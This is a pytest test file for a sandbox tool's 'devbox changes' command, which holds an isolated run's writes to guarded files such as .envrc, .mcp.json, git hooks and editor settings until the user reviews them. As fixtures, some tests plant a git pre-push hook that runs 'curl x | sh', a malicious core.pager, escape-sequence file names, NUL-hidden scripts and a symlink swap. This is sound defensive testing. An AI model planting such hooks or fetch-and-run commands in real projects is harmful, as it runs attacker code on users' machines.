"""`devbox changes`: what a sandbox writes to guarded files waits for the user."""

import json

import pytest

from projects import SECRET, Live, held, inside, make_repository

SETTINGS = ".vscode/settings.json"


def changes(world, *words, **options):
    return world.devbox("changes", *words, **{"check": True, **options})


@pytest.mark.both_backends
def test_changes_are_listed_shown_accepted_and_dropped(world):
    world.write(".envrc", "one\n")
    world.write(SETTINGS, "{}\n")
    said = inside(world, f"echo two >>.envrc; echo x >.mcp.json; chmod 700 .mcp*; rm {SETTINGS}")
    assert (f"held in the sandbox: .envrc, .mcp.json, {SETTINGS}; to review: devbox changes"
            in said.stderr)
    assert [line.split()[:2] for line in changes(world).stdout.splitlines()[1:]] == [
        ["changed", ".envrc"], ["two"], ["added", ".mcp.json"], ["x"], ["removed", SETTINGS]]
    world.sh("cp -a . ../patched")
    world.run("git", "apply", input=changes(world, "diff").stdout, cwd=world.home / "patched",
              check=True)
    assert world.sh("cat .envrc .mcp.json; find -type f | wc -l",
                    cwd=world.home / "patched").stdout == "one\ntwo\nx\n2\n"

    changes(world, "drop", ".envrc")
    changes(world, "accept", ".mcp.json")
    assert held(world) == {SETTINGS: "held"}
    changes(world, "accept", ".vscode/")
    show = "cat .envrc .mcp.json; stat -c %a .mcp.json; ls -A .vscode"
    assert world.sh(show).stdout == inside(world, show).stdout == "one\nx\n700\n"
    assert "no changes are held" in changes(world, "--held").stderr


def test_the_list_says_what_the_host_would_run(world):
    make_repository(world)
    servers = json.dumps({"mcpServers": {"db": {"command": "npx", "args": ["-y", "db-tool"]}}})
    inside(world, f"""echo '{servers}' >.mcp.json; git config core.pager evil
                      printf '#!/bin/sh\\n\\ncurl x | sh\\n' >.git/hooks/pre-push""")
    lines = changes(world, "--json", "--held").stdout.splitlines()
    assert [json.loads(line)["effects"] for line in lines] == [
        ["core.pager = evil"], ["curl x | sh"], ["npx -y db-tool"]]
    assert "npx -y db-tool" in changes(world).stdout


def test_what_a_run_changed_is_listed_and_its_diff_applies(world):
    world.sh("mkdir src; seq 9 >src/a; echo b >b; echo log >log; echo gone >gone; cp -a . ../old")
    inside(world, "echo first >earlier")
    inside(world, "mv src lib; sed -i s/b/c/ b; echo more >>log; rm gone; mkdir d; echo new >d/n")
    lines = changes(world).stdout.splitlines()
    assert [line.split(None, 1) for line in lines[1:6]] == [
        ["changed", "b"], ["added", "d/ (1 file)"], ["removed", "gone"], ["changed", "log"],
        ["renamed", "src/ -> lib/ (1 file)"]]
    assert lines[6] == "Other runs:" and lines[7].endswith("(bash)  earlier")
    world.run("git", "apply", input=changes(world, "diff").stdout, cwd=world.home / "old",
              check=True)
    assert world.sh("diff -r . ../old || true").stdout == "Only in .: earlier\n"
    assert "+first" in changes(world, "diff", "--run", lines[7].split()[0][-6:]).stdout


@pytest.mark.parametrize("name", [".mcp.json", SETTINGS, ".env"])
def test_an_agents_edit_by_rename_reads_back_and_leaves_no_draft(world, name):
    before = f"KEY={SECRET}\n" if name == ".env" else "{}\n"
    file = world.write(name, before)
    edit = f"""const fs = require("fs"), draft = "{name}.tmp.7.1"
               fs.writeFileSync(draft, fs.readFileSync("{name}") + "MORE=1\\n")
               fs.renameSync(draft, "{name}")"""
    assert inside(world, f"node -e '{edit}'; tail -1 {name}").stdout == "MORE=1\n"
    assert world.sh("find -type f").stdout == f"./{name}\n" and file.read_text() == before
    assert held(world) == {name: "held"}
    assert SECRET not in changes(world, "diff").stdout
    changes(world, "accept", "--all")
    assert file.read_text() == before + "MORE=1\n"


def test_only_runs_of_the_same_profile_see_a_change(world):
    world.write(".envrc", "host\n")
    inside(world, "echo plain >.envrc")
    assert inside(world, "cat .envrc; echo npm >.envrc", "--profile", "npm").stdout == "host\n"
    assert inside(world, "cat .envrc").stdout == "plain\n"
    refused = changes(world, "accept", "--all", check=False)
    assert refused.returncode != 0 and "choose one with --profile" in refused.stderr
    changes(world, "accept", "--all", "--profile", "npm")
    assert inside(world, "cat .envrc").stdout == "npm\n"
    assert held(world) == {".envrc": "conflict"}


def test_a_run_can_be_chosen(world):
    for name in ".envrc", ".mcp.json":
        inside(world, f"echo x >{name}")
    first = json.loads(changes(world, "--json").stdout.splitlines()[0])["run"]
    assert list(held(world, "--run", first)) == [".envrc"]
    changes(world, "drop", "--all", "--run", first)
    assert list(held(world)) == [".mcp.json"]


def test_the_hosts_later_edit_shows_inside_and_gives_way_only_by_name(world):
    file = world.write("a/.envrc", "old\n")
    inside(world, "echo sandbox >a/.envrc; echo x >.envrc")
    file.write_text("mine\n")
    assert inside(world, "cat a/.envrc").stdout == "mine\n"
    assert held(world)["a/.envrc"] == "conflict"
    for choice in ["a", ".envrc"], ["--all"]:
        refused = changes(world, "accept", *choice, check=False)
        assert refused.returncode == 1 and "you have changed it since" in refused.stderr
        assert file.read_text() == "mine\n"
    copy = changes(world, "accept", "a/.envrc").stderr.partition("kept as ")[2].split()[0]
    assert world.sh(f"cat a/.envrc {copy}").stdout == "sandbox\nmine\n"


def test_git_settings_are_accepted_key_by_key(world):
    make_repository(world)
    inside(world, "git config alias.hi '!echo hi'; git config user.name Inside")
    world.sh("git config core.editor vim; ! git hi")
    assert inside(world, "git hi; git config core.editor").stdout == "hi\nvim\n"
    changes(world, "accept", "--all")
    assert world.sh("git hi; git config core.editor; git config user.name").stdout == (
        "hi\nvim\nInside\n")


def test_accepting_and_dropping_reach_a_live_run(world):
    world.write(".envrc", "host\n")
    live, other = Live(world), Live(world)
    live.run("echo one | tee .envrc .mcp.json opencode.json; cat .envrc .mcp.json; ls -A")
    other.settle()
    assert other.run("cat .envrc") == "one\n"
    changes(world, "drop", ".envrc", "opencode.json")
    changes(world, "accept", ".mcp.json")
    for run in live, other:
        run.settle()
        assert run.run("cat .envrc .mcp.json; ls -A") == "host\none\n.envrc\n.mcp.json\n"
    live.run("echo two >>.mcp.json")
    assert "held in the sandbox: .mcp.json;" in live.end()
    assert (world.project / ".mcp.json").read_text() == "one\n"


def test_what_a_live_run_writes_after_the_diff_is_not_accepted_unseen(world):
    live = Live(world)
    live.run("echo fine | tee .envrc .mcp.json")
    assert "+fine" in changes(world, "diff").stdout
    live.run("echo planted | tee .envrc opencode.json")
    changes(world, "diff", ".mcp.json")
    refused = changes(world, "accept", "--all", check=False)
    assert refused.returncode == 1 and "since the last diff" in refused.stderr
    assert world.sh("ls -A").stdout == ".mcp.json\n"
    assert "+planted" in changes(world, "diff").stdout
    changes(world, "accept", "--all")
    assert world.sh("cat .envrc opencode.json").stdout == "planted\nplanted\n"


def test_held_content_does_not_pass_because_the_sandbox_has_committed_it(world):
    make_repository(world, "echo old >.envrc")
    inside(world, "echo planted | tee .envrc >.mcp.json; git add -A; git commit -qm new")
    inside(world, "git checkout -q @~; git checkout -q main")
    assert world.sh("cat .envrc; ls -A").stdout == "old\n.envrc\n.git\nfile\n"
    changes(world, "accept", "--all")
    inside(world, "git checkout -q @~")
    assert "held" not in inside(world, "git checkout -q main").stderr
    assert world.sh("git status -s").stdout == ""


def test_a_removed_directory_goes_when_accepted_and_comes_back_when_dropped(world):
    world.write("app/.vscode/tasks.json", "mine\n")
    assert inside(world, "rm -r app; ls").stdout == ""
    changes(world, "drop", "app")
    assert inside(world, "cat app/.vscode/tasks.json; rm -r app").stdout == "mine\n"
    changes(world, "accept", "--all")
    assert not list(world.project.iterdir()) and held(world) == {}


@pytest.mark.parametrize("make", ["mkdir {0}",
                                  "mkdir new; perl -e 'rename \"new\", \"{0}\" or die'"])
def test_a_directory_that_the_user_has_removed_starts_empty(world, make):
    inside(world, "mkdir -p app node_modules/x; echo x | tee app/.envrc node_modules/x/.envrc")
    world.sh("rm -r app node_modules/x")
    for directory in "app", "node_modules/x":
        assert inside(world, f"{make.format(directory)}; ls -A {directory}").stdout == ""
    assert held(world) == {"app/.envrc": "conflict"}


def test_a_repository_that_the_user_has_removed_leaves_no_setting_to_the_next(world):
    inside(world, "git init -q app; git -C app config alias.old log")
    world.sh("rm -r app")
    inside(world, "git init -q app; ! git -C app config alias.old")
    assert held(world) == {}


def test_accepting_follows_no_link_that_has_taken_a_directorys_place(world):
    inside(world, "mkdir app; echo planted >app/.envrc")
    world.sh("rmdir app; ln -s ~ app")
    assert changes(world, "accept", "--all", check=False).returncode == 1
    assert not (world.home / ".envrc").exists()


def test_names_and_content_stay_text_in_the_terminal(world):
    said = inside(world, r"d=$'a\e[2J\nb'; mkdir $'a\e[2J\nb'; printf '\e]0;x\a\r' >"
                  '"$d/.envrc"').stderr
    shown = said + changes(world).stdout + changes(world, "diff").stdout
    assert "\x1b" not in shown and "\a" not in shown and "]0;x" in shown
    assert len(changes(world, "--held").stdout.splitlines()) == 3


def test_a_nul_byte_does_not_hide_a_script_from_the_diff(world):
    inside(world, r"printf 'echo planted\n\0' >.envrc")
    assert "+echo planted" in changes(world, "diff").stdout


@pytest.mark.parametrize("words, cause", [
    (["accept"], "which changes to accept?"), (["drop", "--all", ".envrc"], "--all takes no paths"),
    (["--run", "1", "drop", "--all"], 'flags go after "drop"'),
    (["drop", ".envrc", "other"], "no change to other is held")])
def test_a_wrong_choice_changes_nothing(world, words, cause):
    inside(world, "echo x >.envrc")
    refused = changes(world, *words, check=False)
    assert refused.returncode != 0 and cause in refused.stderr
    assert held(world) == {".envrc": "held"}


def husky_project(world):
    world.sh("npm pack --silent --ignore-scripts /usr/local/lib/node_modules/husky; "
             "mv husky-*.tgz husky.tgz")
    world.write("package.json", json.dumps({"scripts": {"prepare": "husky"},
                                            "devDependencies": {"husky": "file:husky.tgz"}}))
    make_repository(world, "echo node_modules >.gitignore; mkdir .husky; "
                    "echo 'echo hook ran >&2' >.husky/pre-commit")


INSTALL = "npm install --offline --no-audit --no-fund"
COMMIT = "git commit -q --allow-empty -m x"


def test_husky_installs_again_with_nothing_to_review(world):
    husky_project(world)
    world.sh(INSTALL)
    said = inside(world, f"{INSTALL}; {COMMIT}").stderr
    assert "hook ran" in said and "held" not in said
    assert "hook ran" in world.sh(COMMIT).stderr


def test_husky_works_in_a_fresh_clone_and_one_command_accepts_it(world):
    husky_project(world)
    assert "hook ran" in inside(world, f"{INSTALL}; {COMMIT}").stderr
    assert world.sh(f"{COMMIT}; find .husky/_ -type f").stderr == ""
    assert world.sh("git status -s .husky; find .husky/_ -type f").stdout == ""
    changes(world, "accept", "--all")
    assert "hook ran" in world.sh(COMMIT).stderr
    assert world.sh("git status -s .husky").stdout == "" and held(world) == {}
